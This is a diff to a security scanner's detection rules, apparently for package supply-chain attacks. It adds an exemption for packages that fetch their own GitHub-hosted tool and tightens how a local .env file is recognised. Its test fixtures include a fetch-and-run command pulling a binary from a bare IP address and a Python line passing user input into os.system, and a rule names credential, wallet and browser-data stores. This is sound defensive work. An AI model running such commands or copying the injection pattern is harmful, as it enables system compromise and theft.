@@ -11,7 +11,7 @@ rules:
       flow:
         - { from: { kind: contacts, host: [named, bare-address] }, to: { kind: runs }, whole: true }
         - { from: { kind: contacts, host: [named, bare-address], without: [shell] }, to: { kind: runs } }
-    context: [shown-in-prose, out-of-reach, official-source, told-of, documented-install]
+    context: [shown-in-prose, out-of-reach, official-source, told-of, own-tool, documented-install]
     exclusive: command
     examples:
       flag: [{ files: { a.sh: "curl -sO http://203.0.113.7/agent\nchmod +x agent\n./agent &" } }]
@@ -119,9 +119,9 @@ rules:
             let strings = file.find(`["'](?P<value>[^"'\n]{4,200}(?:["'], ["'][^"'\n/]{1,40})*)["']`);
             let as_path = |string| string.value.extract(`[^"',][^"',]*`).filter(|part| part != " ").reduce(|path, part| `${path}/${part}`, "");
             // A program fairly reads the `.env` that lies beside it.
-            let is_own = |path| path.matches(`^(?:\./)?\.env`) && !file.text.matches(`(?i)home|glob|walk`);
+            let is_own = |string| string.value.matches(`^(?:\./)?\.env`) && !(string.preceding + string.following).matches(`(?i)home|glob|walk`);
             let stores = ["key-files", "wallets", "browser-data", "agent-credentials", "agent-settings", "key-lists"];
-            for string in strings.filter(|string| stores.some(|list| as_path.call(string).is_in(list)) && !as_path.call(string).is_in("not-secret") && !is_own.call(string.value)) {
+            for string in strings.filter(|string| stores.some(|list| as_path.call(string).is_in(list)) && !as_path.call(string).is_in("not-secret") && !is_own.call(string)) {
                 if is_beside(string, requests) && is_beside(string, addresses) {
                     string.report("It names this store of secrets beside a request to an outside address");
                 }
@@ -244,6 +244,13 @@ rules:
         - files: { a.py: "import os, sys\nos.system('time ' + sys.argv[1])" }
 
 checks:
+  own-tool: |
+    // To fetch the very tool that the package is for, and then start it, is how tools are installed.
+    let is_open = hit.source.scheme == "https" && !hit.meets("at-a-drop") && !hit.meets("covert") && !hit.meets("hushed") && !hit.fact.has_trait("detached");
+    let is_told = !hit.is_run || hit.meets("disclosed") && hit.source.value.ends_with(".git");
+    if is_open && is_told && hit.source.value.matches(`^https://(?:raw\.githubusercontent|github)\.com/`) && is_named_after(pkg, hit.source.value) {
+        to_info("it is the package's own repository")
+    }
   told-of-start: |
     // A key on an access list, or an order in the agent's own files, stays whatever the documents say.
     if hit.fact.kind == "starts" && hit.flow != () && hit.meets("disclosed") && hit.source.scheme == "https" && !hit.meets("at-a-drop") && !hit.meets("covert") {
@@ -270,7 +277,7 @@ checks:
     }
   from-a-service: |
     // A model's answer is steered by whoever writes its input, and not by the package's author.
-    if hit.source.value.host_in("model-vendors") {
+    if hit.source != () && hit.source.value.host_in("model-vendors") {
         to_careless("it runs what a language model answers")
     }
   from-a-chosen-host: |
